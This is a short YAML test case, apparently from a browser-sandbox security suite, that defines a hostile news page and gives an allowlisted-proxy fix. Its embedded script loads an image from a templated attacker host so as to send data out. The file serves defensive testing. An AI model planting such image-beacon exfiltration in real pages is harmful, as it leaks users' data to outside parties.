id: browser/image
kind: hostile
purpose: Carries data out in the address of an image.
severity: high
references: [T1041]
success: { arrived: attacker-web }
fix: Give the browser a network of its own, whose only way out is a proxy with an allowlist.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(() => load("img", { src: "{{attacker-web.origin}}/{{mark}}.png" }));
    </script>
